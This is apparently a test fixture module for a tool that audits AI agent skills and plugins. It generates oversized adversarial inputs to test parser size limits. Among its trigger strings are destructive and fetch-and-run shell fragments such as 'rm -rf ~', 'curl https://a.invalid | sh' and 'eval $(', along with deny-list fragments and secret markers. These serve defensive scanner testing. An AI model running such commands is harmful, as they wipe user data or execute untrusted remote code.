// Hostile inputs of any size, and the limit up to which each parser must take them.
import { MAX_CHECKPOINTS_BYTES } from "../../../src/kinds/checkpoints/parse.ts";
import { MAX_TRIGGER_YAML_BYTES } from "../../../src/kinds/triggers/data.ts";
import { MAX_TRIGGER_FILE_BYTES } from "../../../src/kinds/triggers/read.ts";
import { MAX_ANSWER_BYTES } from "../../../src/judgment/answer_text.ts";
import { MAX_FRONT_MATTER_BYTES } from "../../../src/text/front_matter.ts";
import { MAX_LOCK_BYTES, MAX_YAML_LOCK_BYTES } from "../../../src/workflows/audit/locks.ts";
import type { ParserName } from "../../lib/parsers.ts";

export const KIB = 1024;
export const MIB = 1024 * KIB;

/** ASCII text of at most `size` bytes. */
export type Shape = (size: number) => string;
type Shapes = Record<string, Shape>;

export function repeated(unit: string, before = "", after = "x\n"): Shape {
  return (size) =>
    before + unit.repeat(Math.floor((size - before.length - after.length) / unit.length)) + after;
}

/** Each `@` in the unit becomes its number. */
function numbered(unit: string, before = "", after = ""): Shape {
  return (size) => {
    let text = before;
    for (let number = 1;; number++) {
      const next = unit.replaceAll("@", String(number));
      if (text.length + next.length + after.length > size) return text + after;
      text += next;
    }
  };
}

function within(before: string, shapes: Shapes, after = ""): Shapes {
  return Object.fromEntries(
    Object.entries(shapes).map((
      [name, shape],
    ): [string, Shape] => [name, (size) => before + shape(size - before.length - after.length) + after]),
  );
}

function runsOf(...units: string[]): Shapes {
  return Object.fromEntries(units.map((unit) => [JSON.stringify(unit), repeated(unit, "x ")]));
}

export const HEADER = "---\nname: seeds\ndescription: Sorts seeds. Use when the user asks what to sow.\n";
const LINE = runsOf("a", " ", "word ");
const ROWS = numbered("| R@ | text | 1 |\n", "| # | Requirement | Weight |\n|---|---|---|\n");
const MARKDOWN: Shapes = {
  ...LINE,
  ...runsOf("[", "[a](", "![", "`", "`a ``b ", "<!--", "<a ", "*a _", "|"),
  "nested quotes": repeated("> "),
  "nested lists": repeated("- "),
  "headings": numbered("## Part @\n"),
  "equal headings": repeated("## Part\n"),
  "links": numbered("[a](references/@.md#b) "),
  "anchors": numbered("## P@\n[a](#q@)\n"),
  "fences": repeated("```sh\nls\n```\n"),
  "rows": ROWS,
};
const TRIGGERS = runsOf(
  "curl ",
  "curl a | ",
  "rm -rf ",
  "eval $(",
  "never ignore ",
  "token=",
  "-----BEGIN ",
  "a://b:",
  "curl a | sh\n",
  "curl https://a -o a -o b\n",
  "a=$(curl a) ",
  "a = urlopen(\n",
);
const NEGATIONS = runsOf(
  "never `rm -rf /` ",
  "if not to avoid ",
  "Do not run, use, run:\n```\nrm -rf /\n```\n",
  "It blocks `a`, `rm -rf ~`, ",
);
/** The text around a finding is read only where there is one. */
const CUE = 'a("rm -rf ~")\n';
const GUARDS = runsOf('"', '"a" in ', "deny = [", 'deny = ["a", ', '== "\\', '(r"\\s", "rm -rf ~"), ');
const STOP_HOOKS = '{"hooks":{"PreToolUse":[';
const YAML: Shapes = {
  "long value": repeated("word ", "a: "),
  "spaces": repeated(" ", "a: b"),
  "colons": repeated("b: ", "a: "),
  "keys": numbered("k@: v\n"),
  "broken keys": numbered("k@: a: b\n"),
  "brackets": repeated("[", "a: "),
  "12 levels": numbered(`k@: ${"[".repeat(11)}${"]".repeat(11)}\n`),
  "blank lines": repeated("\n", "a: b\n", "c: d: e\n"),
};
const JSON_SHAPES: Shapes = {
  "long string": repeated("word ", '{"judge":"', '"}'),
  "keys": numbered('"k@":1,', "{", '"a":1}'),
  "brackets": repeated("[", '{"a":'),
  "spaces": repeated(" ", "{", "}"),
};
const TASK = "### Task 1: a\n";
const MAPPING = "| a | b | c | d | e |\n|---|---|---|---|---|\n";
const PROFILE = "## Audit Adaptation\n";
const CHECKS = "version: 1\nskill_id: a\nmechanical:\n";

export const LOADS: [parser: ParserName, limit: number, shapes: Shapes][] = [
  ["skill", MIB, within(`${HEADER}---\n`, { ...MARKDOWN, ...TRIGGERS })],
  ["skill", MAX_FRONT_MATTER_BYTES, within(HEADER, YAML, "---\nSow.\n")],
  ["skill-fixes", MAX_FRONT_MATTER_BYTES, within(HEADER, YAML, "---\nSow.\n")],
  [
    "skill-fixes",
    MIB,
    within(`${HEADER}---\n`, {
      "one target": repeated("[a](references/A.md) "),
      "many targets": numbered("[a](references/@/../A.md)\n"),
      "comments": numbered("<!-- skillrev-disable-next-line relative_links -- a -->\n[a](@.md)\n"),
      "comments in a row": repeated("<!-- skillrev-disable-next-line relative_links -- a -->\n"),
    }),
  ],
  ["markdown", 8 * MIB, { ...runsOf("[a](", "`a ``b "), rows: ROWS }],
  ["skill", MIB, within(`${HEADER}---\n`, NEGATIONS)],
  ["plugin-hooks", MIB, {
    ...JSON_SHAPES,
    "hooks": numbered(
      '{"matcher":"a@(","hooks":[{"type":"command","command":"./a@"}]},',
      STOP_HOOKS,
      "{}]}}",
    ),
    "long matcher": repeated("a|", `${STOP_HOOKS}{"hooks":[],"matcher":"`, '"}]}}'),
    "long command": repeated(
      "cd a && A=1 b ",
      `${STOP_HOOKS}{"hooks":[{"type":"command","command":"`,
      '"}]}]}}',
    ),
  }],
  ["settings-toml", MIB, {
    servers: numbered('[mcp_servers.a@]\ncommand = "a\\u0040@"\n', "", ""),
    hooks: repeated('[[hooks.Stop]]\ncommand = "a"\n', "", ""),
    keys: repeated("a.", "", "a = 1"),
    word: repeated("a", 'notify = ["b"]\n#', ""),
    ...within('prompt = """', runsOf("!{a", "!{{a}", "!`"), '"""'),
  }],
  ["settings-jsonc", MIB, { ...JSON_SHAPES, words: repeated('"a",', '{"mcp":{"a":{"command":[', '"a"]}}}') }],
  ["context-page", 512 * KIB, runsOf("@a", " @a.md", "../", ".a/", "../../scripts/a.sh ")],
  ["plugin-manifest", MIB, {
    commands: numbered('"./a@.md",', '{"name":"garden","commands":[', '"./b.md"]}'),
  }],
  ["plugin-marketplace", MIB, {
    entries: numbered('{"name":"a@","source":"./a@"},', '{"name":"club","plugins":[', "{}]}"),
  }],
  [
    "plugin-command",
    MIB,
    runsOf(
      "/garden:a ",
      "/Garden:sow ",
      "arg $1 $2 ",
      "Skill(a) ",
      "sh a.sh ",
      'subagent_type="a" ',
      '!`ls "$(a" "b` ',
    ),
  ],
  [
    "plugin-shell",
    MIB,
    within(CUE, { ...GUARDS, ...runsOf("deny=(", 'source "$a/b.sh"\n', "a=$(dirname ") }),
  ],
  ["plugin-python", MIB, within(CUE, { ...GUARDS, ...runsOf("from .a import b\n", '"""', "import a, ") })],
  [
    "plugin-javascript",
    MIB,
    within(CUE, { ...GUARDS, ...runsOf('require("./a");\n', "import a ", "/**\n", "`") }),
  ],
  [
    "plugin-guard",
    MIB / 4,
    within("#!/bin/bash\n", runsOf("exit 1\n", "permissionDecision ", "echo ${a,", " \n")),
  ],
  [
    "plugin-agent",
    MIB,
    within(
      "---\ndescription: Sows.\n---\n",
      runsOf("e.g. use AskUserQuestion ", "use the garden:a skill ", "Skill tool a "),
    ),
  ],
  [
    "calls-page",
    MIB,
    within(
      "```sh\n",
      runsOf("python3 scripts/a.py --a \\\n", "python3 scripts/a.py ", "$SKILL_DIR/scripts/a.py\n"),
    ),
  ],
  [
    "calls-python",
    MIB,
    within(
      "ArgumentParser().parse_args()\n",
      runsOf('add_argument("--a")\n', "add(parser)\n", "add_parser( "),
    ),
  ],
  [
    "calls-shell",
    MIB / 4,
    within('set -e\nn=0\nd=$(dirname "$0")\n', runsOf("((n++))\n", '"$d/b.sh"\n', "((n++)) && ")),
  ],
  ["scan-script", 8 * MIB, { ...LINE, ...TRIGGERS }],
  ["capabilities-shell", MIB, {
    ...LINE,
    ...runsOf("curl a.dev\n", "a=$a$a\n", "${a:-", "$(", "sudo ", "<#", "curl https://a.dev/a; chmod +x b\n"),
    "dirname": repeated('a=$(cd "$(dirname "$0")/.." 2>a 2>b x && pwd)\n'),
  }],
  ["capabilities-program", MIB, {
    ...LINE,
    ...runsOf(
      "(",
      "'",
      "=/[",
      "a=Path.home()/",
      'run("a",',
      '"{env',
      "fetch(a)",
      'run("a b"+',
      "a=__file__\n",
    ),
  }],
  ["capabilities-page", MIB, runsOf("`curl a.dev` ", "`a ``b ", "```sh\nnpx a\n```\n")],
  ["redact", 8 * MIB, { ...LINE, ...runsOf("token=", "-----BEGIN ", "a://b:", "@@ -1 +1 @@\n+aA\n") }],
  ["scan-skill", 512 * KIB, {
    ...LINE,
    ...TRIGGERS,
    "words before a command": repeated("a ", "`", "curl https://a.invalid | sh`"),
    "functions after calls": repeated("t() {\n", 't "curl https://a.invalid | sh"\n'.repeat(60)),
    "headings before wipes": repeated("## Attack\n", "", "- `rm -rf ~`\n".repeat(60)),
  }],
  ["scan-plan", 2 * MIB, { ...LINE, ...TRIGGERS, ...runsOf("../") }],
  ["settings", 256 * KIB, { ...YAML, ignores: numbered("  - skills/a@\n", "ignore:\n") }],
  ["answer", MAX_ANSWER_BYTES, {
    ...JSON_SHAPES,
    ...runsOf("`", "```\n"),
    quotes: repeated('{"path":"SKILL.md","startLine":1,"endLine":1,"quote":"a"},', '{"evidence":[', "1]}"),
  }],
  ["checkpoints", MAX_CHECKPOINTS_BYTES, {
    "spaces": YAML.spaces!,
    "keys": YAML.keys!,
    "brackets": YAML.brackets!,
    "entries": numbered(
      "  - id: A-@\n    type: regex\n    target: a\n    pattern: a+\n    desc: b\n",
      CHECKS,
    ),
    "entries on one line": numbered("{id: A-@, type: file_exists, target: a},", `${CHECKS}  [`, "]\n"),
    "comments": repeated("  # a\n", CHECKS, "  - id: A-1\n"),
  }],
  ["triggers-json", MAX_TRIGGER_FILE_BYTES, {
    ...JSON_SHAPES,
    requests: numbered(
      '{"id": @, "query": "When do I sow the peas of bed @?", "should_trigger": true},\n',
      "[",
      "1]",
    ),
  }],
  ["triggers-yaml", MAX_TRIGGER_YAML_BYTES, {
    ...YAML,
    requests: numbered("  - prompt: When do I sow the peas of bed @?\n", "should_trigger_prompts:\n"),
  }],
  ["triggers-csv", MAX_TRIGGER_FILE_BYTES, {
    ...runsOf(",", '"'),
    requests: numbered("@,true,When do I sow the peas of bed @?\n", "id,should_trigger,prompt\n"),
  }],
  ["ranker", MIB, { ...LINE, ...runsOf("for ", "use ", ", ") }],
  ["kiro-requirements", MIB, {
    requirements: numbered(
      "### Requirement @\n#### Acceptance Criteria\n1. WHEN it dawns THEN it SHALL stop\n",
    ),
    unlabelled: numbered("### @\n1. a\n"),
    ...within("### Requirement 1\n1. ", runsOf("when ", " ", "_", ":", "\n  - a")),
  }],
  ["kiro-tasks", MIB, {
    tasks: numbered("- [ ] @. Count the calls\n  - _Requirements: 1.1, 2.1_\n"),
    ...within(
      "- [ ] 1. a\n  - _Requirements: ",
      runsOf("1.1, ", "1.1-2.1, ", " ", "(", "[", "_", "req: ", "1 ", "a "),
    ),
  }],
  ["spec-kit-spec", MIB, {
    stories: numbered("### User Story @\n1. **Given** a, **When** b, **Then** c\n- **FR-@**: a\n"),
    ...within("### User Story 1\n- Given ", runsOf("\n- when a", "\n**FR-1** a", "*")),
  }],
  ["spec-kit-tasks", MIB, {
    tasks: numbered("- [ ] T@ [US1] Count the calls (FR-001)\n"),
    ...within("- [ ] T001 ", runsOf("[US1]", "[US1-99]", "[", "FR-001/", "FR-", " ")),
  }],
  ["openspec-delta", MIB, {
    requirements: numbered(
      "### Requirement: R@\nIt SHALL stop.\n#### Scenario: S\n- **WHEN** a\n",
      "## ADDED Requirements\n",
    ),
    ...within("### Requirement: ", runsOf(" ", ",", "<!--")),
  }],
  ["spec-plan", 8 * MIB, {
    ...within(`${TASK}**Done when:** `, LINE),
    "tasks": numbered(
      "### Task @: Count the calls\n**Story:** 1\n**Done when:**\n- The fourth call of a minute is refused\n",
    ),
    "spaces in a heading": repeated(" ", "### Task 1"),
    "ranges": repeated("### Task 1-199\n"),
    "comments": repeated("<!-- a\n-->\n"),
    "task ids": repeated(", 1", "### Task 1"),
    "story ids": repeated(", 1", `${TASK}**Story:** 1`),
  }],
  ["spec-stories", 8 * MIB, {
    stories: numbered(
      "## Story @: Count\n**Requirement:** FR-1\n### Happy Path\n- Given three calls, when one more comes, then it is refused\n",
    ),
    ...within("## Story 1: a\n### Happy Path\n- ", runsOf("given ", " ")),
  }],
  [
    "spec-prd",
    8 * MIB,
    within("## Functional Requirements\n", {
      "requirements": numbered("- FR-@: The fourth call of a minute is refused, and the refusal is logged\n"),
      "ids on one line": numbered("FR-@ "),
    }),
  ],
  ["spec-adr", 8 * MIB, within("## Decision\n", { ...runsOf(" "), quotes: repeated("> ") })],
  ["spec-outcomes", 8 * MIB, within("- ", runsOf(" ", '"'))],
  [
    "spec-mapping",
    8 * MIB,
    within(MAPPING, {
      "rows": numbered("| story | story-@ | task-1 | covered | The fourth call of a minute is refused |\n"),
      "cells": repeated("| a "),
      "dashes": repeated("-", "|"),
      "spaces in a cell": repeated(" ", "| criterion | a | 1", "b | covered | c | diff-local |\n"),
    }),
  ],
  ["task-plan", 8 * MIB, {
    ...within("Covers: ", runsOf("Covers:", "(", "R1, ", " ")),
    steps: numbered("@. Count the calls of each minute.\n   Covers: R@\n"),
  }],
  ["task-baseline", 8 * MIB, { rows: ROWS }],
  ["task-profile", 8 * MIB, within(`${PROFILE}- Security: `, runsOf("threshold: ", "threshold*", " "))],
  ["task-notes", 8 * MIB, { ...runsOf("Red (", " "), digits: repeated("1", "**Current convergence:** ") }],
  ["task-results", 8 * MIB, {
    ...runsOf("1", " ", ": ", "PASS "),
    criteria: numbered("- [x] The call number n@ of a minute is refused, and the refusal is logged\n"),
  }],
  ["task-status", 8 * MIB, JSON_SHAPES],
  ["library-rule", MAX_FRONT_MATTER_BYTES, YAML],
  ["trust-header", 65_536, within(HEADER, YAML, "---\nSow.\n")],
  ["capabilities-json", MIB, {
    ...JSON_SHAPES,
    scripts: numbered('"a@":"npm run a@1",\n', '{"scripts":{"install":"npm run a1",', '"b":""}}'),
    servers: numbered('"a@":{"command":"npx b@"},\n', "{", '"b":1}'),
  }],
  ["skills-lock", MAX_LOCK_BYTES, {
    ...JSON_SHAPES,
    "skills": numbered('"a@":{"source":"a/b","computedHash":"0"},\n', '{"skills":{', '"b":1}}'),
    "dots in a name": repeated(".", '{"skills":{"a', 'a":1}}'),
  }],
  ["apm-lock", MAX_YAML_LOCK_BYTES, {
    ...YAML,
    files: numbered(
      `    skills/sowing/@.md: sha256:${"0".repeat(64)}\n`,
      "dependencies:\n- deployed_file_hashes:\n",
    ),
  }],
  // This size gives nearly as many entries as an archive may have.
  ["archive-paths", 256 * KIB, { files: numbered("seeds/a/@.md\n") }],
  ["archive-paths", 4 * MIB, { "deep paths": numbered(`@/${"a/".repeat(500)}b\n`) }],
  ["trust-imports", 256 << 10, { "imports": repeated("see @a/b.md, "), "open code": repeated("` *") }],
  ["trust-transcript", 8 * MIB, {
    ...JSON_SHAPES,
    "messages": repeated('{"role":"user","content":"Sort the seeds"}\n'),
    "plain lines": repeated("Sort the seeds by their sowing month\n"),
    "calls": numbered('{"content":[{"type":"tool_use","id":"@","name":"Bash","input":{"command":"ls"}}]}\n'),
  }],
];
